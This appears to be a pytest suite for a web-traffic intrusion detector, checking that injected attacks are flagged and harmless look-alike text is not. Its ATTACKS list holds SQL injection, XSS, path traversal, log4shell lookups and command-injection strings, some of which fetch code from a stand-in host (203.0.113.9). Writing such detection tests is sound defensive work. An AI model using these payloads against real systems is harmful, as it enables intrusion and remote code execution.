from base64 import b64encode
from urllib.parse import quote

import pytest

from tests.rules.applications.cast import DESK, DESK6, INTRUDER, LANGUAGE, OUTSIDE, OUTSIDE6, SERVER, fetch, sleeps

ATTACKS = {
    "sqli": [
        "1' or 1=1-- -", "admin'--", "' or 'a'='a", "1 UNION/**/ALL/**/SELECT 1,2", "1') AND 7312=7312 AND ('a'='a",
        "1 AND (SELECT 9 FROM (SELECT(SLEEP(5)))a)", "1';WAITFOR DELAY '0:0:5'--", "1 ORDER BY 9-- x", '" or ""="',
        "1' and extractvalue(1,concat(0x7e,version()))#", "1'||'1'='1", "1' or '1'",
    ],
    "xss": ["<ScRiPt>alert(1)</ScRiPt>", '"><svg/onload=confirm`1`>', "<script src=//203.0.113.9/h.js></script>"],
    "path-traversal": ["....//....//etc/passwd", "..\\..\\windows\\win.ini", "/etc/passwd\0"],
    "command-injection": [
        "8.8.8.8;id", "x|uname -a", "$(curl http://203.0.113.9/a)", "a && ping -c 9 10.0.0.1", "1.1.1.1 & whoami",
        "x;cd /tmp;rm -rf a;wget 203.0.113.9/a", "127.0.0.1\ncat /etc/hosts",
    ],
    "log4shell": ["${jndi:ldap://a.example/x}", "${${upper:j}${::-n}di:dns://a.example}", "${jn${sys:x:-}di:rmi://a}"],
}  # fmt: skip
HARMLESS = [
    "O'Brien and sons",
    "select a union rep",
    "rock 'n' roll or jazz",
    "a|b|id|c",
    "sz=1x1;id=5;cat=a;ping=1",
    "../up.png",
    '{"order by": "id", "or": [1, 2]}',
    "${CLICK_URL}",
    "how to curl hair; sleep well",
    "<b>alert</b> the team",
    "it's 5 -- ok",
]


@pytest.mark.parametrize(("behaviour", "text"), [(name, text) for name, texts in ATTACKS.items() for text in texts])
def test_injection_in_a_query_or_twice_encoded_in_a_form(capture, verdict, behaviour, text):
    fetch(capture, INTRUDER, SERVER, f"/page?x={quote(text)}&go=1", port=8081, handshake=False)
    fetch(capture, DESK6, OUTSIDE6, "/page", method="POST", headers=LANGUAGE, body=f"x={quote(quote(text))}".encode())
    flagged = verdict(capture).flagged
    assert {node.addresses[0] for node in flagged} == {INTRUDER.ip, DESK6.ip}
    assert all(behaviour in {each.finding.behaviour for each in node.evidence} for node in flagged)


@pytest.mark.parametrize("header", ["User-Agent", "Referer", "Cookie", "X-Forwarded-For", "Authorization", "Accept"])
def test_a_look_up_in_any_header(capture, verdict, header):
    fetch(capture, INTRUDER, SERVER, headers={header: "${jndi:ldap://a.example/x}"})
    verdict(capture).blames(INTRUDER.ip, "log4shell")


def test_text_that_only_resembles_an_attack(capture, verdict):
    for text in HARMLESS:
        fetch(
            capture, DESK, OUTSIDE, f"/find.php?q={quote(text)}", headers=LANGUAGE | {"Cookie": f"last={quote(text)}"}
        )
        fetch(capture, DESK, OUTSIDE, "/post.php", method="POST", headers=LANGUAGE, body=f"q={quote(text)}".encode())
    verdict(capture).is_quiet()


@pytest.mark.parametrize("wrap", [b64encode, bytes, lambda data: b"pass=" + quote(b64encode(data), safe="").encode()])
def test_encrypted_web_shell(capture, verdict, wrap):
    for turn in sleeps(capture, 5, 100):
        fetch(capture, INTRUDER, SERVER, "/up/1.aspx", method="POST", body=wrap(capture.rng.randbytes(48 + 160 * turn)))
    verdict(capture).blames(INTRUDER.ip, "webshell")


def test_forced_browsing_under_a_browsers_name(capture, verdict):
    for turn in sleeps(capture, 40, 10):
        fetch(capture, INTRUDER, SERVER, f"/word{turn}", status=404, headers=LANGUAGE)
    verdict(capture).blames(INTRUDER.ip, "web-scan")


def test_a_broken_page_and_a_package_manager_are_quiet(capture, verdict):
    for turn in range(40):
        fetch(
            capture, DESK, SERVER, f"/{turn}.js", status=404, headers=LANGUAGE | {"Referer": "http://www.example.com/"}
        )
        fetch(capture, SERVER, OUTSIDE, f"/i18n/{turn}", status=404, user_agent="Debian APT-HTTP/1.3")
    verdict(capture).is_quiet()
